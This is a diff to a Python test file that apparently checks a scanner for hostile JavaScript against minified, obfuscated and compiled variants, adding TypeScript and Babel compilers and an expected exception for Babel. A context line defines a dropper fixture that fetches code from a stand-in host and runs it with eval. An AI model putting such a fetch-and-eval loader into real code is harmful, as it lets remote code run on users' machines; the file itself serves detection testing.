@@ -26,7 +26,10 @@ CASES = [case for folder in FOLDERS for case in txtar.read_folder(txtar.CORPUS /
 SCRIPTS = Path(__file__).parent.parent / "disguise"
 MINIFIERS = ["terser", "esbuild"]
 OBFUSCATORS = ["obfuscator", "obfuscator-base64", "obfuscator-rc4"]
-DISGUISES = [*MINIFIERS, *OBFUSCATORS, *python.DISGUISES]
+COMPILERS = ["typescript-es5", "typescript-tslib", "typescript-es2015", "babel", "babel-runtime", "esbuild-es2015"]
+DISGUISES = [*MINIFIERS, *OBFUSCATORS, *COMPILERS, *python.DISGUISES]
+# Babel goes through the variables' names by their positions, and then those with a prefix count as all of them.
+STOPPED_WHEN_COMPILED = {"babel": ["npm-sends-variables-with-its-own-prefix"]}
 
 BUNDLES = ["terser/dist/bundle.min.js", "javascript-obfuscator/dist/index.js", "acorn/dist/acorn.js"]
 DROPPER = "fetch('https://stage.drop.example/a').then(r => r.text()).then(t => eval(t));"
@@ -151,6 +154,12 @@ def test_hostile_cases_are_still_stopped_in_a_large_package(scan):
 @pytest.mark.parametrize("disguise", [*MINIFIERS, "renamed"])
 def test_honest_cases_still_pass(variants, disguise):
     assert_none([one for one in variants(disguise, "honest") if one.report["verdict"] not in txtar.PASSED])
+
+
+@pytest.mark.parametrize("compiler", COMPILERS)
+def test_honest_cases_still_pass_when_compiled(variants, compiler):
+    stopped = [one.case.name for one in variants(compiler, "honest") if one.report["verdict"] not in txtar.PASSED]
+    assert stopped == STOPPED_WHEN_COMPILED.get(compiler.removesuffix("-runtime"), [])
 
 
 @pytest.mark.parametrize("disguise", DISGUISES)
